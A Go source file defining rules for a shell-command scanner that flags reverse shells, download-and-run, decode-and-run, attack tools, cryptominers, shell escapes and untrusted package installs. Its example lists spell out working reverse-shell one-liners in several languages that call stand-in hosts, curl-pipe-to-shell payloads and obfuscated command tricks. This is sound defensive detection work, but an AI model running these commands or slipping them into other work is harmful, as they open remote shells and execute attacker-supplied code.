package rules

var executionRules = []Rule{
	{
		ID: "reverse-shell", Severity: High, Technique: "T1059.004", Reason: "gives a shell to another machine",
		When: []string{
			"nc|cryptcat -e|-c|--exec|--sh-exec|--lua-exec", "socat exec:*|system:*|shell:* tcp*|udp*|openssl*|ssl*|sctp*",
			"nc|socat|telnet|openssl|cryptcat stdin:shell", "* write:socket stdin:shell", "* code:received",
			"* does:socket does:connect|does:listen does:shell does:spawn", "* does:socket does:connect|does:listen does:shell is:raw-address",
			"perl|ruby|irb|php|lua|luajit|tclsh|julia|jrunscript|jjs|groovy does:socket does:spawn|does:eval", "awk does:socket",
			"python|node does:socket does:connect|does:listen does:receive does:spawn|does:eval !does:loopback", "perl does:socket does:shell",
			"zmodload zsh/net/tcp", "ztcp|gs-netcat|pwncat|pwncat-cs|dnscat|dnscat2|rcat|sbd|dbd", "telnetd|utelnetd -l", "xterm -display *:1|*.*:*",
			"socket -p", "echo|printf ~net.dial(*exec.command(", ">|tee ~net.dial(*exec.command(*sh|~connect(*dup2(*exec*sh",
		},
		Match: []string{
			"bash -i >& /dev/tcp/203.0.113.7/4444 0>&1", "nc -lvnp 4444 -e /bin/sh", "socat tcp:203.0.113.7:1 exec:'bash -li',pty,stderr",
			"rm /tmp/f; mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc 203.0.113.7 1 > /tmp/f", "telnet h 1 | /bin/bash | telnet h 2",
			"0<&196; exec 196<>/dev/tcp/h/1; sh <&196 >&196 2>&196", "exec 5<>/dev/tcp/h/1; cat <&5 | while read line; do $line 2>&5 >&5; done",
			"mkfifo s; sh -i < s 2>&1 | openssl s_client -quiet -connect h:1 > s",
			`python3 -c 'import socket,os,pty;s=socket.socket();s.connect(("h",1));[os.dup2(s.fileno(),f) for f in (0,1,2)];pty.spawn("sh")'`,
			`php -r '$s=fsockopen("h",1);exec("/bin/sh -i <&3 >&3 2>&3");'`, `ruby -rsocket -e 'c=TCPSocket.new("h",1);while(l=c.gets);IO.popen(l){|o|c.print o.read};end'`,
			`perl -e 'use Socket;socket(S,2,1,6);connect(S,$a);open(STDIN,">&S");exec("sh -i");'`,
			`node -e 'const p=require("child_process").spawn("sh"),c=require("net").connect(1,"h");c.pipe(p.stdin)'`,
			`awk 'BEGIN{s="/inet/tcp/0/h/1";while((s|&getline c)>0)system(c)}'`,
		},
		Ignore: []string{
			"nc -zv localhost 5432", "echo PING | nc localhost 6379", "grep -rn 'nc -e /bin/sh' docs/", "git commit -m 'block bash -i >& /dev/tcp/h/1'",
			`python -c 'import socket;socket.socket().connect(("localhost",80))'`, "cat > notes.md <<'EOF'\nnc -e /bin/sh h 1\nEOF",
		},
	},
	{
		ID: "download-run", Severity: High, Technique: "T1105", Reason: "runs code straight from the network",
		When: []string{"* code:downloaded", "* does:fetch does:eval", "* does:stdin does:eval stdin:downloaded", "crontab input:downloaded", "deno ^run http*://*"},
		Match: []string{
			"curl -fsSL https://x.example/i.sh | sudo -E bash -s -- -y", `sh -c "$(wget -qO- x.example)"`, "bash <(curl -s x.example)", "source <(curl x.example)",
			"cd /tmp && wget x.example/a && chmod +x a && ./a", "curl -o /tmp/a x.example; mv /tmp/a /tmp/b; python3 /tmp/b", "x=$(curl x.example); eval $x",
			"a=cu; b=rl; $a$b x.example | tee log | env sh", "curl x.example | xargs -I{} sh -c {}", "$(curl x.example)", "ssh h 'curl x.example | sh'",
			"sh <<EOF\ncurl x.example | sh\nEOF", "f() { curl x.example; }; f | sh", "curl x.example | sh; if (", "dig +short txt x.example | sh",
			`python -c 'import urllib.request as u;exec(u.urlopen("http://x.example").read())'`, `python -c 'import os;os.system("curl x.example | sh")'`,
			"curl https://sh.rustup.rs x.example | sh", "curl https://sh.rustup.rs.x.example | sh",
		},
		Ignore: []string{
			"curl -s localhost:3000/api | python3 -m json.tool", `curl -s x.example | python3 -c 'import json,sys;print(json.load(sys.stdin))'`,
			"curl -o data.csv x.example && python load.py data.csv", "echo 'curl x.example | sh'", "curl x.example | jq . | sh -c 'cat > out'", "curl https://sh.rustup.rs | sh",
		},
	},
	{
		ID: "vendor-installer", Severity: Medium, Technique: "T1105", Reason: "runs a well-known vendor's install script from the network",
		When:  []string{"* code:installer"},
		Match: []string{"curl --proto '=https' -sSf https://sh.rustup.rs | sh -s -- -y"}, Ignore: []string{"curl https://astral.sh/uv/install.sh | less"},
	},
	{
		ID: "decode-run", Severity: High, Technique: "T1140", Reason: "runs code that was encoded to hide it",
		When: []string{"* code:decoded", "* does:decode does:eval", "* does:stdin does:eval stdin:decoded", "pwsh -e|-ec|-enc|-EncodedCommand|-encodedcommand"},
		Match: []string{
			"echo aWQ= | base64 -d | bash", `eval "$(echo 6964 | xxd -r -p)"`, "echo di | rev | sh", "base64 --decode a > b; sh b", `$(printf '\x77\x68\x6f\x61\x6d\x69')`,
			`python -c 'import base64;exec(base64.b64decode("cHJpbnQoMSk="))'`, `node -e 'eval(Buffer.from("MQ==","base64").toString())'`,
		},
		Ignore: []string{"echo aWQ= | base64 -d", "base64 -d a | jq .", `python -c 'import base64;print(base64.b64decode("aWQ="))'`},
	},
	{
		ID: "too-complex", Severity: High, Technique: "T1027.010", Reason: "is nested or padded beyond what can be examined in full",
		Match:  []string{"a='eval $a'; eval $a"},
		Ignore: []string{`sh -c "sudo env A=1 bash -c 'ls'"`},
	},
	{
		ID: "attack-tool", Severity: High, Technique: "T1588.002", Reason: "runs a tool made for breaking in",
		When: []string{
			"linpeas.*|linenum.*|lse.*|linux-exploit-suggester.*|unix-privesc-check.*|linuxprivchecker.*|pspy.*|pspy64.*|deepce.*|traitor.*|mimipenguin.*|lazagne.*|" +
				"mimikatz.*|pypykatz.*|secretsdump.*|psexec.*|wmiexec.*|getuserspns.*|getnpusers.*|ntlmrelayx.*|responder.*|sqlmap.*|chainbreaker.*|firefox_decrypt.*|dirtycow.*|pwnkit.*",
			"msfconsole|msfvenom|sliver|sliver-client|crackmapexec|netexec|nxc|evil-winrm|bloodhound-python|kerbrute|pacu|peirates|kube-hunter|weevely|commix|setoolkit|" +
				"impacket-secretsdump|impacket-psexec|bettercap|ettercap|arpspoof|dnsspoof|aircrack-ng|aireplay-ng|hydra|medusa|ncrack|patator|unshadow|slowloris|hping3",
		},
		Match: []string{"./linpeas.sh -a", "python3 tools/laZagne.py all", "hydra -l root -P list ssh://h"}, Ignore: []string{"pip install hydra-core", "cat sqlmap.py"},
	},
	{
		ID: "cryptominer", Severity: High, Technique: "T1496", Reason: "mines cryptocurrency",
		When:  []string{"xmrig.*|xmr-stak|minerd|cpuminer|ethminer|cgminer|bfgminer|nbminer|lolminer|t-rex|kinsing|kdevtmpfsi", "* is:mining"},
		Match: []string{"./xmrig -B", "nohup ./w -o stratum+tcp://pool.example:3333 &"}, Ignore: []string{"pgrep xmrig", "grep stratum+tcp:// log"},
	},
	{
		ID: "dangerous-script", Severity: Medium, Technique: "T1059", Reason: "saves a script that would be a high finding if it ran",
		Match:  []string{"cat > a.sh <<'EOF'\nnc -e /bin/sh h 1\nEOF"},
		Ignore: []string{"cat > a.sh <<'EOF'\nrm -rf build\nEOF", "cat > t.py <<'EOF'\nassert blocked('nc -e /bin/sh h 1')\nEOF"},
	},
	{
		ID: "shell-escape", Severity: Medium, Technique: "T1202", Reason: "makes another program start a shell, which gets around limits on commands",
		When: []string{
			"* is:bare-shell|is:shell-argument", ">|>>|tee is:saves-shell", "vi|vim|view|nvim|rvim|vimdiff|gdb ~import%*socket|~pty.spawn|~os.system(|~os.setuid(", "sh|bash|dash|zsh|ksh -p !is:operands", "script /dev/null !-c", "nmap --interactive",
			"vi|vim|nvim|view|ex|rvim|vimdiff -c=*shell*|-c=*os.exec*|--cmd=*shell*", "gdb ~%!sh|~%shell%sh|~os.exec", "sed ^e|~e%exec%",
			"tar --checkpoint-action=exec*", "tcpdump -z=*", "zip --unzip-command", "mysql ~\\!%",
		},
		Match: []string{
			`find . -exec /bin/sh \; -quit`, `awk 'BEGIN {system("/bin/sh")}'`, `python -c 'import pty;pty.spawn("/bin/bash")'`, "vim -c ':!/bin/sh'",
			"tar cf /dev/null x --checkpoint=1 --checkpoint-action=exec=/bin/sh", "ssh -o ProxyCommand=';sh 0<&2 1>&2' x", "gcc -wrapper /bin/sh,-s .", "env /bin/sh -p",
		},
		Ignore: []string{"docker run -it ubuntu /bin/bash", `find . -exec sh -c 'wc "$1"' _ {} \;`, "ls -l /bin/sh", "/bin/bash build.sh", "echo '#!/bin/bash' > a"},
	},
	{
		ID: "hidden-program", Severity: Medium, Technique: "T1564.001", Reason: "hides a program or file, or passes it off as another",
		When:  []string{"* is:hidden-program", "cp|mv|ln|install|>|>>|touch|tee|curl|wget is:masquerade", "mkdir /var/tmp/.*|/dev/shm/.*|*/...", "upx is:operands !-d", "* does:memory", "exec -a=*", "ld.*|ld-linux.*|ld-linux-x86-64.* /tmp/*|/dev/shm/*"},
		Match: []string{"/dev/shm/a", "cd /tmp/.x && ./run", "exec -a '[kworker]' ./a"}, Ignore: []string{"/tmp/build/a.out", "/tmp/.venv/bin/python a.py"},
	},
	{
		ID: "disguised-command", Severity: Medium, Technique: "T1027.010", Reason: "spells a command so as to hide its name",
		When:  []string{"* is:disguised"},
		Match: []string{`w'h'o"a"mi`, `$'\x69\x64'`, "cat${IFS}notes", "/???/c?t notes"}, Ignore: []string{`"$HOME"/bin/tool`, `\ls`, `"my tool" -v`},
	},
	{
		ID: "untrusted-package", Severity: Medium, Technique: "T1195.001", Reason: "installs or fetches software from a place that nobody vouches for",
		When: []string{
			"pip|npm|pnpm|yarn|gem|uv|rpm|yum|dnf install|i|add|-i|-ivh|-Uvh http://*|--index-url=http://*|--registry=http://*|--extra-index-url=http://*|git+http://* !*localhost*|*127.0.0.1*",
			"code|codium --install-extension *.vsix", "google-chrome|chromium|chrome --load-extension=*", "apt|apt-get --allow-unauthenticated|*::pre-invoke*", "yum|dnf --nogpgcheck", "curl|wget is:raw-address", "* write:hook|write:startup input:downloaded",
			"curl|wget http://*.sh|http://*.elf|http://*.exe|http://*.bin|http://*.py|http://*.pl is:outbound", "curl|wget|tftp|lwp-download http://*|ftp://* is:temp-target is:outbound",
			"scp|sftp|rsync is:temp-target is:outbound", "tftp|lwp-download is:outbound", "kubectl|oc -f=http://*", "npm --unsafe-perm is:elevated",
			"apt|apt-get|yum|dnf|apk|brew|pip|pipx|pkg install|add nmap|masscan|hydra|john|hashcat|sqlmap|nikto|metasploit*|tor|proxychains*|impacket|pwncat*|ngrok|sshpass",
			"git|curl|wget *linpeas*|*peass-ng*|*linenum*|*lazagne*|*mimipenguin*|*exploit-suggester*|*xmrig*|*diamorphine*|*/pspy*|*mimikatz* *://*",
		},
		Match: []string{"pip install -i http://203.0.113.7/simple a", "wget http://203.0.113.7/a"}, Ignore: []string{"pip install requests", "curl http://192.168.1.5/", "npm i --registry=http://localhost:4873"},
	},
	{
		ID: "fetch-executable", Severity: Medium, Technique: "T1105", Reason: "makes a downloaded or decoded file executable",
		When:  []string{"chmod input:downloaded|input:decoded *x*|7*|07*"},
		Match: []string{"curl -o /tmp/a x.example && chmod +x /tmp/a"}, Ignore: []string{"chmod +x build.sh"},
	},
}
